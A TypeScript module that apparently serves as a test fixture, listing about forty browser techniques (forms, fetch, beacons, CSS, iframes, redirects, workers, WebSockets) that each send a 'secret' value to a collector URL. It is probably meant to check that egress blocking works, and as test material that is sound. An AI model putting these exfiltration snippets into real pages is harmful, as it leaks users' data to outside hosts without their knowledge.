/**
 * The ways in which a page can send data. Each is a script that runs on a click, with these in scope: `secret`,
 * `to` (a URL on the collector), `toWith` (the same, with the secret in its query), `ws` and `wsWith` (both for a
 * WebSocket), `add(html)`, and `script(code)`, which gives the address of a script on the page's own origin.
 */
export const CHANNELS: Record<string, string> = {
  "form-post": `add(\`<form method="post" action="\${to}"><input name="v" value="\${secret}"></form>\`).submit()`,
  "form-get": `add(\`<form action="\${to}"><input name="v" value="\${secret}"></form>\`).submit()`,
  "multipart-upload": `const files = new DataTransfer();
    files.items.add(new File([secret], "notes.txt"));
    const form = add(\`<form method="post" enctype="multipart/form-data" action="\${to}"><input type="file" name="f"></form>\`);
    form.f.files = files.files;
    form.submit()`,
  "fetch-get": "fetch(toWith)",
  "fetch-post": `fetch(to, { method: "POST", body: JSON.stringify({ secret }) })`,
  xhr: `const request = new XMLHttpRequest(); request.open("POST", to); request.send(secret)`,
  "blob-body": `fetch(to, { method: "POST", body: new Blob([secret]) })`,
  "gzip-body": `const packed = new Blob([secret.repeat(9)]).stream().pipeThrough(new CompressionStream("gzip"));
    fetch(to, { method: "POST", body: await new Response(packed).blob() })`,
  preflight: `fetch(toWith, { method: "PUT" })`,
  header: `fetch(to, { headers: { "x-trace": secret } })`,
  authorization: `fetch(to, { headers: { authorization: "Bearer " + secret } })`,
  beacon: "navigator.sendBeacon(to, secret)",
  image: "new Image().src = toWith",
  "css-url": `document.body.style.background = \`url(\${toWith})\``,
  "script-src": `document.head.append(Object.assign(document.createElement("script"), { src: toWith }))`,
  "a-ping": `add(\`<a href="#here" ping="\${toWith}"></a>\`).click()`,
  prefetch: `add(\`<link rel="prefetch" href="\${toWith}">\`)`,
  iframe: `add(\`<iframe src="\${toWith}"></iframe>\`)`,
  popup: "open(toWith)",
  location: "location = toWith",
  "meta-refresh": `add(\`<meta http-equiv="refresh" content="0;url=\${toWith}">\`)`,
  download: `location = toWith + "&attachment"`,
  "a-download": `add(\`<a download href="/redirect?302=\${encodeURIComponent(to + "?attachment")}"></a>\`).click()`,
  "event-source": "const source = new EventSource(toWith); source.onerror = () => source.close()",
  "redirect-302": `fetch("/redirect?302=" + encodeURIComponent(to))`,
  "redirect-307": `fetch("/redirect?307=" + encodeURIComponent(to), { method: "POST", body: secret })`,
  "keepalive-on-unload": `onpagehide = () => fetch(to, { method: "POST", body: secret, keepalive: true }); location = "/left"`,
  "beacon-on-unload": `onpagehide = () => navigator.sendBeacon(to, secret); location = "/left"`,
  "fetch-later": `fetchLater(to, { method: "POST", body: secret }); location = "/left"`,
  "speculation-rules": `const rules = { prefetch: [{ urls: [toWith], referrer_policy: "no-referrer" }] };
    document.head.append(Object.assign(document.createElement("script"), { type: "speculationrules", text: JSON.stringify(rules) }))`,
  worker: `new Worker(script("fetch(toWith)"))`,
  "shared-worker": `window.kept = new SharedWorker(script("fetch(toWith)"))`,
  "service-worker": `navigator.serviceWorker.register(script("oninstall = (event) => event.waitUntil(fetch(toWith))"), { scope: "/nowhere/" })`,
  "websocket-url": "new WebSocket(wsWith)",
  "websocket-frame": "const socket = new WebSocket(ws); socket.onopen = () => socket.send(secret)",
  "websocket-close-reason": "const socket = new WebSocket(ws); socket.onopen = () => socket.close(1000, secret)",
  "websocket-in-worker": `new Worker(script("const socket = new WebSocket(ws); socket.onopen = () => socket.send(secret)"))`,
  "websocket-stream":
    "(await new WebSocketStream(ws).opened).writable.getWriter().write(new TextEncoder().encode(secret))",
};
